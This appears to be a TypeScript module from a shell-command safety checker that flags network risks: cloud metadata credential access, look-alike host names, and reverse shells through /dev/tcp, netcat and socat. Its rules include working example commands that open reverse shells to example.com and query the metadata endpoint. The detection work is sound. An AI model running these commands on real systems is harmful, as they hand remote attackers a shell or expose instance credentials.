import { isShell } from "../../../shell/interpreters.ts";
import { optionParser } from "../../../shell/options.ts";
import type { Invocation } from "../../../shell/types.ts";
import { hostOf } from "../../url/host.ts";
import { lookalikeReason } from "../../url/lookalike.ts";
import { requestOf } from "../_requests.ts";
import { redirectedSubject, textsOf } from "../context.ts";
import type { CheckResult, Family, RuleCheck } from "../family.ts";
import { defineRules } from "../family.ts";

const REVERSE_SHELL = {
  tier: "personal",
  why: "can give another machine a shell on this one",
  safer: "Use ssh for remote access",
} as const;

const RULES = defineRules({
  metadata: {
    id: "net.metadata",
    keys: ["cloud metadata endpoint access (instance credentials)"],
    tier: "destructive",
    why: "reaches the cloud's metadata service, which hands out this machine's credentials",
    safer: "Let the cloud's own SDK or command-line tool get them",
    example: "curl http://169.254.169.254/latest/",
  },
  lookalike: {
    id: "net.lookalike-host",
    keys: ["look-alike host name (possible impersonation)"],
    tier: "personal",
    why: "names a host that is made to look like another",
    safer: "Type the address again by hand",
    example: "git clone https://g\u0456thub.com/a/b",
  },
  socket: {
    id: "net.shell-socket",
    keys: ["reverse shell via /dev/tcp or /dev/udp redirect"],
    ...REVERSE_SHELL,
    example: "bash -i >& /dev/tcp/example.com/4444",
  },
  netcat: {
    id: "net.netcat-exec",
    keys: ["reverse shell via netcat -e/-c"],
    ...REVERSE_SHELL,
    example: "nc -e /bin/sh example.com 4444",
  },
  socat: {
    id: "net.socat-exec",
    keys: ["reverse shell via socat EXEC:/SYSTEM:"],
    ...REVERSE_SHELL,
    example: "socat TCP:example.com:4444 EXEC:sh",
  },
});

function judgeHosts(addresses: readonly string[]): CheckResult {
  if (addresses.length === 0) return [];
  const { isMetadataHost }: typeof import("../../url/address.ts") = require("../../url/address.ts");
  return addresses.map((address) => {
    const url = URL.parse(
      address.includes("://")
        ? address.replace(/^[\w+.-]+:/, "http:")
        : `http://${address.replace(/:(?!\d+(?:\/|$))[^\]]*$/, "")}`,
    );
    const host = url ? hostOf(url) : "";
    const reason = lookalikeReason(host);
    return [
      isMetadataHost(host) && RULES.metadata,
      reason !== undefined && { ...RULES.lookalike, why: `${RULES.lookalike.why}: ${reason}` },
    ];
  });
}

/** Judges the hosts of a program whose every operand may be one. */
const connects: RuleCheck = (call) =>
  judgeHosts(
    requestOf(call) ? textsOf(requestOf(call)?.urls ?? []) : call.args.filter((arg) => /^[^-\s]\S*$/.test(arg)),
  );

/** Judges the URLs of a program that takes them among other arguments. */
const takesUrls: RuleCheck = ({ args }) =>
  judgeHosts(
    args.flatMap((arg, at) =>
      /^(?:-m|--message|--grep|-S)$/.test(args[at - 1] ?? "")
        ? []
        : (/^(?:--[\w-]+=)?([\w+]+:\/\/\S+|git@\S+)$/.exec(arg)?.[1] ?? []),
    ),
  );

const netcatOptions = optionParser("e|c|sh-exec|lua-exec|exec= p= s= w= i= x= X= q=");

/** Matches a netcat that serves a shell: with `-e`, or with an interactive shell piped into it. */
const netcat: RuleCheck = ({ argv, stdin }) =>
  (netcatOptions(argv.slice(1)).has("exec") ||
    stdin?.feeds.some(({ program, args }) => isShell(program) && args.includes("-i"))) &&
  RULES.netcat;

function socketRedirects(call: Invocation): CheckResult {
  return call.redirects.map(({ target }) => {
    const host = /^\/dev\/(?:tcp|udp)\/([^/]*)/.exec(target.text)?.[1];
    // With no program or only `echo`, a local one is the usual test of whether a port is open.
    const isProbe = /^(?:localhost|127\.0\.0\.1)$/.test(host ?? "") && /^(?:|:|echo|true)$/.test(call.program);
    return (
      host !== undefined &&
      !isProbe && [{ ...RULES.socket, subject: redirectedSubject(call, target) }, judgeHosts([host])]
    );
  });
}

export const network: Family = {
  title: "The network",
  rules: RULES,
  everyCall: socketRedirects,
  programs: {
    "curl wget http https xh xhs aria2c lynx fetch ssh scp sftp ftp telnet nc ncat netcat iwr irm invoke-webrequest invoke-restmethod":
      connects,
    "git gh pip pip3 pipx uv uvx npm npx pnpm yarn bun deno cargo go gem brew helm kubectl open xdg-open": takesUrls,
    "nc ncat netcat": netcat,
    socat: ({ args }) => args.some((arg) => /^(?:exec|system|shell):/i.test(arg)) && RULES.socat,
  },
};
